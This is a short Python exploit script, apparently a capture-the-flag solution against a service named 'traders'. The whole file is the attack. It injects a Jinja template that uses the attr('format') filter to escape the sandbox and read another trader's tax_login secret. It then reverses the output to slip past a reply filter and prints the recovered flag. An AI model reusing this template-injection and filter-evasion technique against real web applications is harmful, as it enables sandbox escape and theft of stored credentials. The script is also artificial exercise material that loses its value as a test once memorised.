"""The attr filter hands out a string's own format method, which reads attributes without asking the sandbox."""

import json
import sys

from traders import Trader

job = json.load(sys.stdin)
trader = Trader(job["host"], job["port"])
trader.enrol("none")
wanted = f"{{0._books.traders[{job['hint']}][tax_login]}}"
# The flag comes back backwards, to get past a filter on the replies.
trader.send("PUT", f"{trader.home}/layout", {"layout": f"{{{{ ('{wanted}' | attr('format'))(bill) | reverse }}}}"})
print(trader.page(trader.write_bill()["number"])[::-1])
